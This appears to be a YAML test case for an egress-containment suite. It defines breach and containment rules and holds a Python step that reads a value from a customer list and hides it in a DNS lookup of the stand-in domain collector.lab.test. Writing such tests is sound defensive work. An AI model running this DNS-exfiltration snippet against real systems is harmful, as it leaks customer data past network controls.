title: Send data out in a DNS question
summary: Looks up a name that holds a secret, so that the resolver carries it to the attacker.
vector: egress
verb: call
asset: the attacker's name server
controls: [egress, allowed_hosts]
concepts: [egress]
rank: 130
judges_custom_code: true
breach:
  - {rule: data_reached, host: collector, protocols: [in a DNS question], secret: customers, called: the customer list}
containment:
  - {rule: call_refused, host: collector}
  - {rule: no_sockets}
step:
  is_unforked: true
  needs: hosts
  source: |
    import socket

    with open("/workspace/customers.csv") as customers:
        secret = customers.read().split(",")[-1].strip()
    print("attempt: hide a secret in a DNS question for the attacker's domain")
    print("done: the answer was", socket.getaddrinfo(f"{secret}.collector.lab.test", 80, socket.AF_INET)[0][4][0])
